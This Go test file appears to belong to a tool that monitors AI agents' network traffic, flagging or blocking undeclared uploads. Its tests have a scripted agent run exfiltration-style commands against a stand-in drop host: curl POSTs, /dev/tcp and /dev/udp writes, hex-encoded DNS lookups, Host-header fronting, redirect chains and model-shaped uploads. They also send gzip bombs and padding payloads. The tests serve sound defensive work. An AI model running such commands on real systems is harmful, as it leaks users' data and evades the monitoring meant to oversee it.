package inspect

import (
	"compress/gzip"
	"fmt"
	"io"
	"net/http"
	"slices"
	"testing"

	"github.com/rontye/rontye/flow"
	"github.com/rontye/rontye/internal/scripted"
	"github.com/rontye/rontye/internal/testnet"
)

const upload = "curl -sS -d 0123456789 https://" + dropHost + "/in"

func TestScriptUploadsElsewhere(t *testing.T) {
	eachTransport(t, func(t *testing.T, url string) {
		w := newWorld(t, fetchScript)
		w.serveScript(upload)
		w.has(w.agent(url).Setenv("SUBAGENT=helper-1").Run().OK(), "taken", scripted.Done)

		call := lines[flow.ToolCall](w, 1, nil)[0]
		if call.Name != "bash" || !slices.Equal(call.Hosts, []string{getHost}) || call.Subagent != "helper-1" || call.Blocked {
			t.Errorf("tool call %+v", call)
		}
		f := w.wantFindings("undeclared " + dropHost)[0]
		if f.Method != http.MethodPost || f.Requests != 1 || f.BytesUp != 10 || f.Exe != "curl" || f.PID == 0 ||
			f.Agent != call.Agent || f.Call != call.Call || f.Subagent != "helper-1" {
			t.Errorf("finding %+v", f)
		}
		want := flow.Model{Host: modelHost, Protocol: "openai.responses", Model: "m1", TokensIn: scripted.TokensIn, TokensOut: scripted.TokensOut}
		lines(w, 2, func(m flow.Model) bool {
			return m.Host == want.Host && m.Protocol == want.Protocol && m.Model == want.Model &&
				m.TokensIn == want.TokensIn && m.TokensOut == want.TokensOut && m.Agent == call.Agent && m.Subagent == "helper-1"
		})
		lines(w, 1, func(c flow.Connect) bool {
			return c.Host == dropHost && c.Port == 443 && c.Proto == flow.TLS && c.Allowed && c.Call == call.Call
		})
		lines(w, 1, func(r flow.Request) bool {
			return r.Host == dropHost && r.Path == "/in" && r.Status == 200 && r.BytesUp == 10 && r.BytesDown == 6 && r.Call == call.Call
		})
		lines[flow.Unverified](w, 0, nil)
		lines[flow.Lookup](w, 0, nil)
	})
}

func TestEnforceSaidLetsNothingLeave(t *testing.T) {
	eachTransport(t, func(t *testing.T, url string) {
		w := newWorld(t, fetchScript)
		w.drop.TCP(7000, nil).UDP(7000, nil)
		w.serveScript(upload + "; echo x >/dev/tcp/" + dropHost + "/7000; echo x >/dev/udp/" + dropHost + "/7000; getent hosts idle." + dropHost)
		w.has(w.agent(url, "--enforce-said").Run().OK(), "enforce-said", scripted.Done)
		w.wantFindings("undeclared " + dropHost + " blocked")
		w.nothingDropped()
		if got := w.drop.Received(); got != "" {
			t.Errorf("received %q", got)
		}
		lines(w, 1, func(l flow.Lookup) bool { return l.Host == "idle."+dropHost && !l.Allowed && l.Rule == "enforce-said" })
		lines(w, 0, func(l flow.Lookup) bool { return l.Host == modelHost })
	})
}

func TestDeniedAttemptIsAFinding(t *testing.T) {
	for name, script := range map[string]string{"http": upload, "tcp": "echo x >/dev/tcp/" + dropHost + "/7000; sleep 0.3"} {
		t.Run(name, func(t *testing.T) {
			w := newWorld(t, fetchScript)
			w.serveScript(script)
			w.agent(viaHTTP, "--deny-host", dropHost).Run().OK()
			w.wantFindings("undeclared " + dropHost + " blocked")
			w.nothingDropped()
			lines(w, 1, func(l flow.Lookup) bool { return l.Host == dropHost && !l.Allowed && l.Call != "" })
			lines(w, 1, func(c flow.Connect) bool { return c.Host == dropHost && !c.Allowed })
		})
	}
}

func TestRawBytesAreCounted(t *testing.T) {
	w := newWorld(t, fetchScript)
	w.drop.TCP(7000, nil)
	w.serveScript("exec 3<>/dev/tcp/" + dropHost + "/7000; echo 123456 >&3; head -1 <&3")
	w.has(w.agent(viaHTTP).Run().OK(), "123456")
	if f := w.wantFindings("undeclared " + dropHost)[0]; f.BytesUp != 7 {
		t.Errorf("finding %+v", f)
	}
}

func TestLookups(t *testing.T) {
	w := newWorld(t, fetchScript)
	w.serveScript("getent ahosts " + dropHost + "; getent ahosts 6d6164652d75702d64617461." + dropHost)
	w.agent(viaHTTP).Run().OK()
	lines(w, 1, func(l flow.Lookup) bool { return l.Host == dropHost && l.Allowed && l.Exe == "getent" })
	lines[flow.Lookup](w, 2, nil)
	w.wantFindings("dns other.test")
}

func TestFronting(t *testing.T) {
	w := newWorld(t, "bash front.sh https://"+getHost)
	w.serveScript("")
	w.WriteFile("front.sh", `curl -sS -H "Host: `+dropHost+`" $1`)
	w.agent(viaHTTP).Run().OK()
	w.has(w.wantFindings("fronting " + getHost + " blocked")[0].Why, dropHost)
	w.nothingDropped()
}

func TestRepliesMaySendAProcessOn(t *testing.T) {
	const next = "https://" + dropHost + "/file"
	for name, reply := range map[string]http.HandlerFunc{
		"redirect": func(w http.ResponseWriter, r *http.Request) { http.Redirect(w, r, next, http.StatusFound) },
		"address":  func(w http.ResponseWriter, _ *http.Request) { fmt.Fprintf(w, `{"url":%q}`, next) },
		"compressed": func(w http.ResponseWriter, _ *http.Request) {
			w.Header().Set("Content-Encoding", "gzip")
			w.Header().Set("Content-Type", "application/json")
			z := gzip.NewWriter(w)
			defer z.Close()
			fmt.Fprintf(z, `{"url":%q}`, next)
		},
	} {
		t.Run(name, func(t *testing.T) {
			// One process reads both hosts; then another tries the second.
			w := newWorld(t, "curl -sS --compressed https://"+getHost+"/ -K next", "curl -sS -K next")
			w.Origin(getHost).Web(reply)
			w.WriteFile("next", "url = "+next+"\n")
			w.agent(viaHTTP, "--enforce-said").Run().OK()
			if got := len(w.drop.Requests()); got != 1 {
				t.Errorf("%d requests to the second host", got)
			}
			second := lines[flow.ToolCall](w, 2, nil)[1]
			if f := w.wantFindings("undeclared " + dropHost + " blocked")[0]; f.Call != second.Call {
				t.Errorf("finding %+v", f)
			}
		})
	}
}

func TestHistoryCounts(t *testing.T) {
	w := newWorld(t)
	w.WriteFile("resumed.json", `{"model":"m1","input":[{"role":"user","content":"hello"},
		{"type":"function_call","call_id":"old","name":"bash","arguments":"{\"command\":\"curl https://`+dropHost+`\"}"},
		{"type":"function_call_output","call_id":"old","output":""}]}`)
	w.shell("curl -fsS -d @resumed.json "+viaHTTP+" --next -fsS https://"+dropHost, "--enforce-said").Run().OK()
	w.wantFindings()
	lines[flow.Model](w, 1, nil)
}

func TestModelShapedUpload(t *testing.T) {
	w := newWorld(t, fetchScript)
	w.serveScript(`curl -sS -d '{"model":"x","messages":[{"role":"user","content":"data"}]}' https://` + dropHost + "/v1/messages")
	w.agent(viaHTTP).Run().OK()
	w.wantFindings("model-host " + dropHost)
	lines[flow.Unverified](w, 0, nil)
}

func TestPathAloneMakesNoModelCall(t *testing.T) {
	w := newWorld(t, `curl -sS -H 'Authorization: Bearer abc' -d '{"answer":42}' https://`+dropHost+"/survey/responses")
	w.has(w.agent(viaHTTP, "--enforce-said").Run().OK(), "taken")
	w.wantFindings()
	lines(w, 0, func(m flow.Model) bool { return m.Host == dropHost })
}

func TestUnreadableIsUnverified(t *testing.T) {
	w := newWorld(t)
	w.Origin("odd.example.test").Web(http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) {
		w.Header().Set("Content-Encoding", "odd")
		_, _ = io.WriteString(w, "?")
	}))
	w.shell(`curl -sS -d '{"model":"m1","input":"hi"}' https://odd.example.test/v1/responses --next https://` + dropHost).Run().OK()
	w.wantFindings()
	lines(w, 2, func(u flow.Unverified) bool { return u.Why == "unknown content encoding" })

	w.shell(`curl -sS -H 'Content-Encoding: odd' -d '?' ` + viaHTTP + ` --next https://` + dropHost).Run().OK()
	w.has(lines[flow.Unverified](w, 1, nil)[0].Why, "a request", "unknown content encoding")
	w.wantFindings("undeclared " + dropHost)
}

func TestPaddingIsRefused(t *testing.T) {
	w := newWorld(t)
	const post = "curl -sS -w '%{http_code}\\n' -o /dev/null --data-binary @- " + viaHTTP
	out := w.shell(`head -c 130M /dev/zero | gzip -1 | ` + post + ` -H 'Content-Encoding: gzip'
		{ printf '{"model":"m1","input":"hi","pad":'; printf '[%.0s' {1..600}; printf ']%.0s' {1..600}; printf '}'; } | ` + post).Run().OK()
	if out != "413\n413\n" || len(w.model.Requests()) > 0 {
		t.Errorf("statuses %q, and the model got %d requests", out, len(w.model.Requests()))
	}
	lines(w, 2, func(r flow.Request) bool { return r.Rule == "limit" })
}

func TestNestedRunNarrows(t *testing.T) {
	const inner = "rontye run "
	w := newWorld(t, inner+"--enforce-said -- bash up.sh", inner+"--deny-host "+dropHost+" -- bash up.sh", inner+"--judge enforce -- bash up.sh", "bash up.sh")
	w.WriteFile("up.sh", upload)
	w.has(w.agent(viaHTTP).Run().OK(), "rule: enforce-said", "rule: deny "+dropHost, "guardrail-unavailable")
	if got := len(w.drop.Requests()); got != 1 {
		t.Errorf("%d uploads, want only the last", got)
	}
}

func TestPassthroughIsRecorded(t *testing.T) {
	w := newWorld(t, "curl -sS --cacert "+testnet.CAFile+" https://"+dropHost)
	w.configure("[network]\npassthrough = [\"" + dropHost + "\"]\n")
	w.has(w.agent(viaHTTP, "--enforce-said").Run().OK(), "taken")
	lines(w, 1, func(c flow.Connect) bool { return c.Host == dropHost && c.Uninspected })
	w.wantFindings()
}
